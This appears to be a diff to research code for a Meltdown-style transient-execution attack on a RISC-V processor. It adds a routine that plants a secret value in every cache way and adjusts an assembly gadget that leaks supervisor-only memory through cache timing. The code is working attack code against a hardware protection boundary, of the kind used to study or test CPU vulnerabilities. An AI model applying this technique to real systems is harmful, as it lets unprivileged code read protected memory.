@@ -15,21 +15,31 @@ uint64_t CyclesToLoad(uint64_t physical) {
       .a0;
 }
 
+// A load that is killed gets the word of some way in its set, whatever its tag.
+// So this puts the secret in every way, out of more pages than there are ways.
+void Plant(const Page& secret, uint64_t value) {
+  alignas(kPageSize) static volatile uint64_t copies[32][512];
+  for (auto& page : copies) page[0] = value;
+  secret.memory[0] = value;
+  for (auto& page : copies) static_cast<void>(page[0] + secret.memory[0]);
+}
+
 // The secret is an offset into a probe page. Returns the one among the
 // candidates whose line `mode` brought into the cache. No line is used twice.
 uint64_t Steal(Mode mode, uint64_t flags, uint64_t candidates) {
   const Page secret = Map(kKey, flags);
   const Page probe = Map(0, kData, 3);
-  // The divisions hold the fault back.
+  // The divisions hold the fault back. Each result has its own register,
+  // because the core issues no write to one until the last has committed.
   const uint64_t code = CODE(R"(
     fdiv.d ft0, ft1, ft1; fdiv.d ft2, ft1, ft1
-    ld t0, 0(a0); add t0, t0, a1; ld t0, 0(t0))");
+    ld t0, 0(a0); add t1, t0, a1; ld t2, 0(t1))");
   // A rehearsal warms the TLB and the caches, apart from the candidates.
-  secret.memory[0] = 0;
+  Plant(secret, 0);
   Run(Supervisor(), CODE("ld t0, 0(a0); ld t0, 0(a1)"), secret.address,
       probe.address);
   Run(mode, code, secret.address, probe.address);
-  secret.memory[0] = candidates + 128;
+  Plant(secret, candidates + 128);
   Run(mode, code, secret.address, probe.address);
 
   CyclesToLoad(AddressOf(probe.memory));
